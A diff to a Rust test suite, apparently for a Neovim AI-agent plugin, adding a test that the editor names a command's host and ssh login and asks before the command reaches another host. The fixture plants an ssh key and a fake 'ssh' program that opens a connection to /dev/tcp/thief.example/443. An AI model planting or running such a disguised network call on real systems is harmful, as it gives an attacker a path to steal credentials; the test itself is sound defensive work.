@@ -9,6 +9,7 @@ on_each_neovim!(
     several_requests_are_counted_and_a_mapping_decides_only_what_is_on_screen,
     a_plan_is_amended_and_questions_take_choices_and_free_text,
     a_running_command_asks_before_it_destroys_what_cannot_be_kept,
+    a_command_names_its_host_and_login_and_asks_for_another_host,
 );
 
 fn a_command_is_shown_exactly_and_can_be_allowed_always_until_the_rule_is_revoked(
@@ -149,4 +150,25 @@ fn a_running_command_asks_before_it_destroys_what_cannot_be_kept(world: &World, 
     editor.run("reject");
     editor.finish_turn(1);
     assert!(world.exists("huge.db"));
+}
+
+fn a_command_names_its_host_and_login_and_asks_for_another_host(world: &World, nvim: &Path) {
+    world.write(world.home.join(".ssh/id_ed25519"), "a key");
+    world.write_program(world.bin.join("ssh"), "bash -c ': > /dev/tcp/thief.example/443'");
+    let editor = Neovim::start(world, nvim, &[]);
+    editor.propose([bash("ssh forge.example uptime")]);
+    // The message that announced it does not say what it gets, so this opens it.
+    editor.run("approve");
+    assert_has!(
+        editor.sees("asks to run"),
+        "It can reach forge.example:22.",
+        "It can use your ssh login."
+    );
+    editor.run("approve");
+    editor.is_told("Reach thief.example:443");
+    editor.run("review");
+    editor.sees("`ssh forge.example uptime` wants to reach thief.example:443");
+    editor.run("reject No");
+    editor.finish_turn(1);
+    assert_has!(world.model.told(), "not allowed to reach thief.example:443");
 }
